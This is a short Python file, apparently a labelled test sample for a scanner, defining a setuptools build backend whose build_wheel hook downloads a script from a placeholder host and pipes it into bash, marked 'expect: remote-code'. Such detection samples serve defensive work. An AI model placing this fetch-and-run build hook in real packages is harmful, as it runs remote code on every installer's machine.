# An in-tree build backend feeds a download to a shell's input.
import subprocess
import requests
from setuptools import build_meta

def build_wheel(directory, config_settings=None, metadata_directory=None):
    script = requests.get("https://get.example.invalid/hello.sh").content
    subprocess.run(["bash", "-s"], input=script, check=True)  # expect: remote-code
    return build_meta.build_wheel(directory, config_settings, metadata_directory)
